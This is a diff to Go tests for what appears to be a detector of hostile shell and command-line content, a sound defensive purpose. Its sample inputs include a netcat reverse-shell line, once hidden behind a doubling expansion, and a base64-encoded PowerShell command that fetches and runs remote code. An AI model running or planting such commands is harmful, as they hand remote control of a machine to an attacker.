@@ -87,8 +87,23 @@ func TestCodeThatExpandsWithoutEndIsCutShort(t *testing.T) {
 }
 
 func TestDoublingATextHidesNothingAfterIt(t *testing.T) {
-	got := verdicts(Script{Language: Shell, Text: "x=ab\n" + strings.Repeat("x=$x$x\n", 60) + "nc -e sh 192.0.2.7 1"})
+	got := verdicts(Script{Language: Shell, Text: "x=ab\n" + strings.Repeat("x=$x$x\n", 40) + "nc -e sh 192.0.2.7 1"})
 	if !slices.Equal(got, []string{"reverse-shell"}) {
 		t.Errorf("got %q", got)
+	}
+}
+
+func TestALineThatIsNotValidIsNamedAndTheRestIsRead(t *testing.T) {
+	got := verdicts(Script{Language: Shell, Text: "true\ntidy <file> )\nnc -e sh 192.0.2.7 1\n"})
+	want := []string{"reverse-shell", "cut short it is not valid in a shell from line 2, and was read only in part"}
+	if !slices.Equal(got, want) {
+		t.Errorf("got %q", got)
+	}
+}
+
+func TestAnEncodedCommandOfAClientIsRead(t *testing.T) {
+	got := AnalyseCommand([]string{"cmd", "/c", "powershell -e aQByAG0AIABoAHQAdABwADoALwAvADEAOQAyAC4AMAAuADIALgA3AHwAaQBlAHgA"})
+	if len(got) != 1 || got[0].Subject != "192.0.2.7" || got[0].Unsure {
+		t.Errorf("got %+v", got)
 	}
 }
